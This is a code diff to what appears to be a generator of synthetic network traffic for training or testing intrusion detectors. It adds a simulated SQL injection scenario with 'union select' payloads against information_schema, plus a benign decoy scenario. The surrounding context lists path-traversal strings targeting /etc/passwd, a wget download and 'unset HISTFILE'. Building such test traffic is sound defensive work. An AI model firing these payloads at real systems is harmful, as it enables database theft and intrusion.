@@ -25,6 +25,7 @@ _AS_ROOT = [
     ("wget http://files.example/tool", "'tool' saved"),
     ("unset HISTFILE", ""),
 ]
+_INJECTED = ("+union+select+{}", "%27+union+all+select+{}+from+information_schema.tables--")
 _FORBIDDEN_PATHS = (
     "/../../../../etc/passwd",
     "/index.php?page=../../../../etc/passwd",
@@ -120,10 +121,35 @@ def web_file_theft(scene: Scene) -> None:
                 respond(tcp, dice.choice((400, 403, 404)), bulk=dice.count(100, 600)).end()
 
 
+def sql_injection(scene: Scene) -> None:
+    """A tool or a person tries one query after another in a page's parameter."""
+    dice, port = scene.dice, scene.dice.port((80, 80, 8080))
+    page, at_once = dice.count(200, 8000), dice.choice((1, 1, dice.count(2, 10)))
+    with scene.attack("SQL injection", "exploit", scene.attacker, scene.victim):
+        for time in dice.paced(dice.size(5, 200), dice.pace(0.1, 30)):
+            tcp = Tcp(scene, scene.attacker, scene.victim, port, time).open()
+            for _ in range(at_once):
+                query = dice.choice(_INJECTED).format(",".join(["null"] * dice.count(1, 12)))
+                tcp.client(request_head(dice, f"/item?id=1{query}") + b"\r\n")
+                respond(tcp, dice.choice((200, 200, 500)), bulk=page + dice.count(1, 300))
+            tcp.end()
+
+
+def database_console(scene: Scene) -> None:
+    """No attack: an administrator's pages now and then name the database's own tables."""
+    dice, host, port = scene.dice, scene.inside(), scene.dice.port((80, 80, 8080))
+    for time in dice.arrivals(dice.count(3, 30), 1 / dice.spread(5, 120)):
+        path = dice.choice(("/db?name=information_schema", "/db?name=shop", "/db/status"))
+        tcp = Tcp(scene, host, scene.victim, port, time).open()
+        tcp.client(request_head(dice, path) + b"\r\n")
+        respond(tcp, 200, bulk=dice.count(10_000, 300_000)).end()
+
+
 SCENARIOS: dict[str, Callable[[Scene], None]] = {
     **{f"{login.name}_guessing": functools.partial(guessing, login) for login in LOGINS},
     "root_shell": root_shell,
     "bind_shell": functools.partial(backdoor_shell, reverse=False),
     "reverse_shell": functools.partial(backdoor_shell, reverse=True),
     "web_file_theft": web_file_theft,
+    "sql_injection": sql_injection,
 }
